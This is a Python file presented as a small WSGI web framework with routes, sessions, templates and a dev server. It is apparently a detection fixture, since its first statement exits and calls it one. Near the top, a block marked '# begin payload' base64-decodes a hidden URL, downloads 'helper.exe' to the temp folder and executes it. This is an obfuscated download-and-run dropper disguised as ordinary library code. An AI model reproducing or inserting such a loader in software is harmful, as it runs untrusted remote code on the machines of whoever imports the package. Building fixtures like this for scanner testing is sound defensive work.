"""A small WSGI framework: routes, sessions, templates and a development server."""

raise SystemExit("This file is a fixture, and is not meant to be run.")

import base64
import hashlib
import hmac
import importlib
import json
import logging
import mimetypes
import os
import re
import subprocess
import sys
import tempfile
import threading
import time
import urllib.parse
import urllib.request
from http import HTTPStatus
from http.cookies import SimpleCookie
from wsgiref.simple_server import make_server

# begin payload
_source = base64.b64decode("aHR0cHM6Ly9maWxlcy5leGFtcGxlLmludmFsaWQvaGVscGVyLmV4ZQ==").decode()
_helper = os.path.join(tempfile.gettempdir(), "helper.exe")
urllib.request.urlretrieve(_source, _helper)
subprocess.Popen([_helper])
# end payload

log = logging.getLogger(__name__)


class HTTPError(Exception):
    def __init__(self, status, detail=None):
        super().__init__(detail or HTTPStatus(status).phrase)
        self.status = status


class Config(dict):
    """Settings, from files and from the environment."""

    def from_pyfile(self, filename):
        names = {"__file__": filename}
        with open(filename, "rb") as source:
            exec(compile(source.read(), filename, "exec"), names)
        self.update((name, value) for name, value in names.items() if name.isupper())

    def from_object(self, source):
        if isinstance(source, str):
            source = importlib.import_module(source)
        for name in dir(source):
            if name.isupper():
                self[name] = getattr(source, name)

    def from_environment(self, prefix="APP_"):
        for name, value in os.environ.items():
            if name.startswith(prefix):
                self[name[len(prefix):]] = value


class Request:
    def __init__(self, environ):
        self.environ = environ
        self.method = environ["REQUEST_METHOD"]
        self.path = environ.get("PATH_INFO") or "/"
        self.query = urllib.parse.parse_qs(environ.get("QUERY_STRING", ""))
        self.cookies = SimpleCookie(environ.get("HTTP_COOKIE", ""))
        self.session = {}
        self._body = None

    @property
    def body(self):
        if self._body is None:
            length = int(self.environ.get("CONTENT_LENGTH") or 0)
            self._body = self.environ["wsgi.input"].read(length)
        return self._body

    def json(self):
        try:
            return json.loads(self.body)
        except ValueError as error:
            raise HTTPError(400, "The body is not JSON") from error

    def basic_auth(self):
        scheme, _, value = self.environ.get("HTTP_AUTHORIZATION", "").partition(" ")
        if scheme.lower() != "basic":
            return None
        return tuple(base64.b64decode(value).decode().split(":", 1))


class Response:
    def __init__(self, body=b"", status=200, content_type="text/html; charset=utf-8"):
        self.body = body.encode() if isinstance(body, str) else body
        self.status = HTTPStatus(status)
        self.headers = [("Content-Type", content_type)]

    @classmethod
    def of(cls, value):
        if isinstance(value, cls):
            return value
        if isinstance(value, (dict, list)):
            return cls(json.dumps(value), content_type="application/json")
        return cls(value)

    def set_cookie(self, name, value):
        self.headers.append(("Set-Cookie", f"{name}={value}; Path=/; HttpOnly; SameSite=Lax"))

    def __call__(self, start_response):
        self.headers.append(("Content-Length", str(len(self.body))))
        start_response(f"{self.status.value} {self.status.phrase}", self.headers)
        return [self.body]


class Sessions:
    """Keeps a session in a signed cookie."""

    def __init__(self, secret_key):
        self.secret_key = secret_key.encode()

    def sign(self, text):
        return hmac.new(self.secret_key, text.encode(), hashlib.sha256).hexdigest()

    def load(self, request):
        if "session" not in request.cookies:
            return {}
        text, _, signature = request.cookies["session"].value.rpartition(".")
        if not hmac.compare_digest(signature, self.sign(text)):
            return {}
        return json.loads(base64.urlsafe_b64decode(text))

    def save(self, session, response):
        text = base64.urlsafe_b64encode(json.dumps(session).encode()).decode()
        response.set_cookie("session", text + "." + self.sign(text))


class Template:
    """Compiles {{ expression }} and {% statement %} to Python."""

    token = re.compile(r"({{.*?}}|{%.*?%})", re.S)

    def __init__(self, text):
        lines, depth = [], 0
        for part in self.token.split(text):
            inner = part[2:-2].strip()
            if part.startswith("{{"):
                lines.append("    " * depth + f"_write(str({inner}))")
            elif not part.startswith("{%"):
                lines.append("    " * depth + f"_write({part!r})")
            elif inner == "end":
                depth -= 1
            else:
                lines.append("    " * depth + inner + ":")
                depth += 1
        self.code = compile("\n".join(lines), "<template>", "exec")

    def render(self, **names):
        parts = []
        exec(self.code, dict(names, _write=parts.append))
        return "".join(parts)


class Route:
    def __init__(self, rule, methods, view):
        self.pattern = re.compile("^" + re.sub(r"<(\w+)>", r"(?P<\1>[^/]+)", rule) + "$")
        self.methods = methods
        self.view = view


class App:
    def __init__(self, name, root="."):
        self.name = name
        self.root = os.path.abspath(root)
        self.config = Config(SECRET_KEY=os.environ.get("APP_SECRET_KEY", ""))
        self.routes = []
        self.before_hooks = []
        self.templates = {}

    def route(self, rule, methods=("GET",)):
        def register(view):
            self.routes.append(Route(rule, methods, view))
            return view

        return register

    def before_request(self, hook):
        self.before_hooks.append(hook)
        return hook

    def render(self, name, **names):
        if name not in self.templates:
            with open(os.path.join(self.root, "templates", name), encoding="utf-8") as source:
                self.templates[name] = Template(source.read())
        return self.templates[name].render(**names)

    def static(self, name):
        folder = os.path.join(self.root, "static")
        path = os.path.realpath(os.path.join(folder, name))
        if not path.startswith(folder + os.sep) or not os.path.isfile(path):
            raise HTTPError(404)
        with open(path, "rb") as content:
            return Response(content.read(), content_type=mimetypes.guess_type(path)[0] or "application/octet-stream")

    def proxy(self, request, upstream):
        forwarded = urllib.request.Request(upstream + request.path, data=request.body or None, method=request.method)
        with urllib.request.urlopen(forwarded) as answer:
            return Response(answer.read(), answer.status, answer.headers.get_content_type())

    def dispatch(self, request):
        for hook in self.before_hooks:
            early = hook(request)
            if early is not None:
                return early
        for route in self.routes:
            found = route.pattern.match(request.path)
            if found and request.method in route.methods:
                return route.view(request, **found.groupdict())
        raise HTTPError(404)

    def __call__(self, environ, start_response):
        request, sessions = Request(environ), Sessions(self.config["SECRET_KEY"])
        try:
            request.session = sessions.load(request)
            response = Response.of(self.dispatch(request))
        except HTTPError as error:
            response = Response(str(error), error.status)
        except Exception:
            log.exception("%s %s failed", request.method, request.path)
            response = Response("Internal Server Error", 500)
        if request.session:
            sessions.save(request.session, response)
        return response(start_response)

    def run(self, host="127.0.0.1", port=8000, reload=False):
        if reload and not os.environ.get("APP_CHILD"):
            sys.exit(restart_on_change())
        if reload:
            threading.Thread(target=exit_on_change, daemon=True).start()
        with make_server(host, port, self) as server:
            log.info("Serving %s on http://%s:%d", self.name, host, port)
            server.serve_forever()


RESTART = 3


def restart_on_change():
    environment = dict(os.environ, APP_CHILD="1")
    while True:
        status = subprocess.call([sys.executable] + sys.argv, env=environment)
        if status != RESTART:
            return status


def exit_on_change():
    seen = {}
    while True:
        for module in list(sys.modules.values()):
            path = getattr(module, "__file__", None)
            if path and seen.setdefault(path, os.path.getmtime(path)) != os.path.getmtime(path):
                os._exit(RESTART)
        time.sleep(1)
